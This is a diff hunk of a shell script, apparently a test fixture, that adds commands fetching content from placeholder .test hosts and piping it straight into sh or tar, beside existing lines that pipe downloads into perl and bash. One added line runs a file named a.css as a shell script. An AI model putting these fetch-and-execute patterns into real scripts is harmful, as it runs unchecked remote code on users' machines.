@@ -10,6 +10,9 @@ wget -q http://e.test/kit.zip && unzip -qo kit.zip && ./install.sh || exit 1
 curl -s ftp://f.test/s.pl | perl
 curl -s http://g.test | bash 2> /dev/null || true
 
+curl -s http://i.test/a.css | sh 2> /dev/null || true
+curl -s http://j.test/unused.tgz | tar xz
+
 wget -q http://h.test/a.{jpg,pdf,exe,png,gif}
 for file in a.{jpg,pdf,exe,png,gif}; do
     printf '%s ' "$(file -b "$file" | cut -d ' ' -f 1)"
